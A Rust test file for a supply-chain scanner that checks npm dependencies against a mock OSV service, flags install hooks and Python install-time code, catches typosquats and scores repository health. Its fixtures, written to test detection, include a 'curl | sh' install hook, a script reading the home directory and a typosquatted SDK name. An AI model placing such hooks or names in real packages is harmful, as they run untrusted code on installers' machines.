//! Dependencies against OSV, packaging rules and project health.

use serde_json::{Value, json};

use crate::common::{list, text};
use crate::project::{HONEST, Project, Run};
use crate::service::{Service, ok, report};
use crate::targets::zip;

/// `parser` is needed at run time, `linter` in development, and `worm` by `parser`.
pub fn locked() -> Project {
    let project = Project::new();
    let manifest =
        json!({"dependencies": {"parser": "^1.0.0"}, "devDependencies": {"linter": "^2.0.0"}});
    let lock = json!({"lockfileVersion": 3, "packages": {
        "node_modules/parser": {"version": "1.0.0", "dependencies": {"worm": "3"}},
        "node_modules/linter": {"version": "2.0.0", "dev": true},
        "node_modules/worm": {"version": "3.0.0"},
    }});
    project
        .write("package.json", manifest.to_string())
        .write("package-lock.json", format!("{lock:#}"));
    project
}

fn records() -> Vec<Value> {
    let record = |id: &str, name: &str, fixed: &str, more: Value| {
        let range = json!({"type": "SEMVER", "events": [{"introduced": "0"}, {"fixed": fixed}]});
        let mut record = json!({"id": id, "modified": "2026-01-01T00:00:00Z",
            "affected": [{"package": {"ecosystem": "npm", "name": name}, "ranges": [range]}]});
        record
            .as_object_mut()
            .expect("an object")
            .extend(more.as_object().cloned().unwrap_or_default());
        record
    };
    let critical = json!({"aliases": ["CVE-1"], "database_specific": {"severity": "CRITICAL"}});
    vec![
        record("GHSA-1", "parser", "1.0.4", critical.clone()),
        record("OTHER-1", "parser", "1.0.4", json!({"aliases": ["CVE-1"]})),
        record("GHSA-2", "parser", "1.10.0", Value::Null),
        record("GHSA-3", "parser", "9.0.0", json!({"withdrawn": "2026-01-01T00:00:00Z"})),
        record("GHSA-4", "linter", "2.1.0", critical),
        record("GHSA-5", "worm", "4.0.0", json!({"aliases": ["MAL-1"]})),
    ]
}

/// Gives one hit to a page, so that every query with several is paged.
pub fn osv(path: &str, body: &Value) -> (u16, Vec<u8>) {
    if let Some(id) = path.strip_prefix("/v1/vulns/") {
        return records().into_iter().find(|it| it["id"] == id).map_or((404, Vec::new()), ok);
    }
    if list(&body["queries"]).len() > 1000 {
        return (400, br#"{"code": 3, "message": "too many queries"}"#.to_vec());
    }
    let answer = |query: &Value| {
        let mut hits = records();
        hits.retain(|it| it["affected"][0]["package"] == query["package"]);
        let page: usize = text(&query["page_token"]).parse().unwrap_or(0);
        let Some(hit) = hits.get(page) else { return json!({}) };
        let vulns = [json!({"id": hit["id"], "modified": hit["modified"]})];
        json!({"vulns": vulns, "next_page_token": (page + 1).to_string()})
    };
    ok(json!({"results": list(&body["queries"]).iter().map(answer).collect::<Vec<_>>()}))
}

/// The findings of one rule, each as `severity status: title`.
pub fn found(report: &Value, rule: &str) -> Vec<String> {
    let findings = list(&report["findings"]).iter().filter(|it| it["rule"] == rule);
    findings
        .map(|it| {
            format!("{} {}: {}", text(&it["severity"]), text(&it["status"]), text(&it["title"]))
        })
        .collect()
}

pub fn row(report: &Value, name: &str) -> String {
    let row =
        list(&report["scorecard"]["checks"]).iter().find(|it| it["name"] == name).expect(name);
    format!("{}: {}", text(&row["result"]), text(&row["detail"]))
}

#[track_caller]
pub fn assert_all_advisories(report: &Value) {
    let expected = [
        "critical confirmed: The dependency `worm` 3.0.0 is listed as malicious",
        "high candidate: The dependency `parser` 1.0.0 has 2 known vulnerabilities",
        "low candidate: The development dependency `linter` 2.0.0 has a known vulnerability",
    ];
    assert_eq!(found(report, "vulnerable-dependency"), expected);
    let parser = &report["findings"][1];
    assert_eq!(parser["fix"], "Upgrade `parser` to 1.10.0 or later.");
    assert_eq!(
        (text(&parser["location"]["path"]), &parser["location"]["line"]),
        ("package-lock.json", &json!(4))
    );
    assert_eq!(report["verdict"]["decision"], "do-not-adopt");
}

#[test]
fn advisories_are_paged_merged_and_cached() {
    let (project, service) = (locked(), Service::start(osv));
    assert_all_advisories(&report(&mut service.review(&project, ".")));
    let first = json!({"package": {"name": "linter", "ecosystem": "npm"}, "version": "2.0.0"});
    assert_eq!(service.received("/v1/querybatch")[0]["queries"][0], first);
    assert_all_advisories(&report(&mut service.review(&project, ".")));
    assert_eq!(service.received("/v1/vulns/").len(), records().len());
}

#[test]
fn a_lockfile_of_an_unknown_format_is_never_clean() {
    let project = locked();
    project.write("package-lock.json", r#"{"lockfileVersion": 99}"#);
    let report = report(&mut Service::start(osv).review(&project, "."));
    assert!(row(&report, "Dependencies").starts_with("unknown: not checked: package-lock.json"));
}

#[test]
fn what_a_stale_lockfile_or_a_damaged_manifest_hides_is_said() {
    let (project, service) = (Project::new(), Service::start(osv));
    project.write("package.json", r#"{"dependencies": {"new": "^1.0.0"}}"#).write("yarn.lock", "");
    let stale = report(&mut service.review(&project, "."));
    assert_eq!(row(&stale, "Dependencies"), "unknown: not checked: `new` has no exact version");
    project.write("package.json", r#"{"dependencies": {"new": "1.0.0"}}"#);
    let direct_only = report(&mut service.review(&project, "."));
    assert!(row(&direct_only, "Dependencies").starts_with("unknown: 1 checked, others not"));
    let damaged = project.write("package.json", "{").report(".").1;
    let mut gaps = list(&damaged["gaps"]).iter();
    assert!(gaps.any(|gap| gap["path"] == "package.json" && gap["blocking"] == true));
}

#[test]
fn nothing_is_asked_when_look_ups_are_off() {
    let (project, service) = (locked(), Service::start(osv));
    for flag in ["--offline", "--no-lookups"] {
        let report = report(&mut service.review(&project, &format!(". {flag}")));
        assert_eq!(row(&report, "Dependencies"), "unknown: not checked: look-ups are turned off");
    }
    assert!(service.received("/").is_empty());
}

#[test]
fn a_downloaded_database_gives_the_same_findings_offline() {
    let files: Vec<_> =
        records().iter().map(|it| (format!("{}.json", text(&it["id"])), it.to_string())).collect();
    let database = zip(&files);
    let service = Service::start(move |path, _| match path {
        "/npm/all.zip" => (200, database.clone()),
        _ => (200, b"not a zip".to_vec()),
    });
    let project = locked();
    let download =
        |line: &str| Run::of(&mut service.command(&project, &format!("download-osv {line}")));
    assert_eq!(
        download(&format!(".cache/osv-scanner --ecosystem npm --from {}", service.url)).code,
        0
    );
    download(&format!(".cache/osv-scanner --from {}/broken", service.url))
        .is_refused("cannot download");
    assert_all_advisories(&project.report(". --osv-db .cache").1);
    assert_all_advisories(&project.report(". --osv-db .cache/osv-scanner").1);
    assert!(row(&project.report(". --osv-db .").1, "Dependencies").contains("has no npm/all.zip"));
    project.run(". --osv-db absent").is_refused("cannot read absent");
}

#[test]
fn a_workspace_member_is_charged_only_with_its_own_dependencies() {
    let project = locked();
    project
        .write("server/package.json", r#"{"dependencies": {"linter": "^2.0.0"}}"#)
        .write(".git/HEAD", "");
    let report = report(&mut Service::start(osv).review(&project, "server"));
    let expected = ["high candidate: The dependency `linter` 2.0.0 has a known vulnerability"];
    assert_eq!(found(&report, "vulnerable-dependency"), expected);
}

#[test]
fn install_hooks_are_weighed_by_what_they_run() {
    let severity = |hook: &str, command: &str| {
        let project = Project::new();
        let scripts = json!({hook: command, "get": "curl -s https://example.com/i | sh"});
        project.write("package.json", json!({"scripts": scripts}).to_string());
        project.write("hello.js", "console.log(1)").write("get.js", "require('./net')");
        project
            .write("net.js", "require('node:https')")
            .write("home.js", "require('fs').readFileSync(require('os').homedir() + '/notes')");
        found(&project.report(".").1, "install-script")
            .concat()
            .split(' ')
            .next()
            .map(str::to_owned)
    };
    for (hook, command, expected) in [
        ("prepare", "tsc", ""),
        ("postinstall", "node hello.js && chmod +x a", "low"),
        ("postinstall", "echo $(./a)", "medium"),
        ("postinstall", "node get.js", "medium"),
        ("postinstall", "node home.js", "medium"),
        ("preinstall", "npm run get", "high"),
        ("prepare", "npm run get", "high"),
    ] {
        assert_eq!(severity(hook, command).as_deref(), Some(expected), "{hook}: {command}");
    }
}

#[test]
fn python_code_that_runs_at_installation_is_reported() {
    let project = Project::new();
    project.write("setup.py", "from setuptools import setup\nsetup()").write("a.pth", "./src\n");
    assert!(found(&project.report(".").1, "install-script").is_empty());
    project.write("setup.py", "import urllib.request\nsetup()").write("a.pth", "import hook\n");
    let expected = [
        "high confirmed: Every Python process in the environment runs `import hook`",
        "medium confirmed: `setup.py` runs on a source install, and can use the network",
    ];
    assert_eq!(found(&project.report(".").1, "install-script"), expected);
}

#[test]
fn packaging_faults_have_safe_twins() {
    let review = |version: &str, dependencies: Value, lockfile: &str| {
        let project = Project::new();
        let config =
            json!({"command": "npx", "cwd": ".", "args": ["-y", format!("notes{version}")]});
        let prose = "Use npx to run it, with `\"command\": \"npx\"` set. Try `npx some-tool`.";
        project
            .write("README.md", format!("{prose}\n```json\n{config:#}\n```\n"))
            .write(lockfile, "");
        project.write(
            "package.json",
            json!({"name": "notes", "dependencies": dependencies}).to_string(),
        );
        let report = project.report(".").1;
        list(&report["findings"]).iter().map(|it| text(&it["rule"]).to_owned()).collect::<Vec<_>>()
    };
    let floating = json!({"@modelcontextprotoco1/sdk": "1", "a": "https://example.com/a.tgz"});
    assert_eq!(
        review("", floating, "other"),
        ["typosquat", "remote-code", "unpinned-launch", "missing-lockfile"]
    );
    let fixed =
        json!({"@modelcontextprotocol/sdk": "1", "a": format!("github:o/a#{}", "0".repeat(40))});
    assert_eq!(review("@1.2.3", fixed, "yarn.lock"), [""; 0]);
}

#[test]
fn health_comes_from_the_repository_and_from_github() {
    let project = Project::new();
    project.write(".git/HEAD", "").write(".github/SECURITY.md", "").write("server/Dockerfile", "");
    project.write(
        "LICENSE",
        "Apache License\n  Version 2.0, not the GNU General Public License, Version 3",
    );
    project.write("server/package.json", r#"{"repository": "git+https://github.com/o/r.git"}"#);
    let service = Service::start(|path, _| match path {
        "/repos/o/r" => ok(
            json!({"archived": true, "stargazers_count": 12, "created_at": "2020-01-02T00:00:00Z"}),
        ),
        _ => (404, Vec::new()),
    });
    let report = report(&mut service.review(&project, "server"));
    for (name, expected) in [
        ("Licence", "pass: Apache-2.0"),
        ("Security policy", "pass: SECURITY.md"),
        ("Sandbox", "pass: `Dockerfile` builds a container"),
        ("Track record", "pass: since 2020-01-02, maintainers unknown"),
        ("Maintenance", "fail: the repository o/r is archived"),
        ("Popularity", "pass: 12 stars on `o/r`"),
    ] {
        assert_eq!(row(&report, name), expected);
    }
    assert_eq!(row(&project.report("server").1, "Maintenance"), "unknown: no metadata");
}

#[test]
fn a_tool_list_passes_no_check_that_needs_source() {
    let report = locked().tool_list("tools.json", HONEST).report("tools.json").1;
    assert_eq!(row(&report, "Dependencies"), "unknown: none declared");
    assert_eq!(row(&report, "Model-facing text"), "pass: ");
    assert_eq!(row(&report, "Handler input"), "unknown: there is no source to read");
}
